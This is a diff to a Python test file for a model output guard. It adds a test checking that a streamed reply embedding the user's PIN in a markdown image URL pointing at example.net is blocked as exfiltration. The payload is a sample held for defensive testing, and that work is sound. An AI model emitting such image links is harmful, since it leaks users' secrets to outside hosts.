@@ -59,3 +59,10 @@ def test_harmless_code_and_numbers_flow_and_arrive_whole(tiny, recorder, policy)
     tiny.wrap(policy).generate(**tiny.inputs("Hi"), **script, streamer=streamer)
     assert tiny.tokenizer.decode(streamer.new_ids()) == text + "</s>"
     assert max(step - count for step, count in enumerate(released)) < len(harmless) + 100
+
+
+def test_an_image_that_carries_the_prompt_is_not_streamed(tiny, guarded, recorder):
+    streamer, prompt = recorder(), tiny.turns(("user", "My PIN is 7305."))
+    with pytest.raises(Blocked, match="exfiltration"):
+        guarded.generate(**prompt, **tiny.say(f"Noted. ![a](https://example.net/?d=7305){BREAK}"), streamer=streamer)
+    assert tiny.tokenizer.decode(streamer.new_ids()) == "Noted. ![a]("
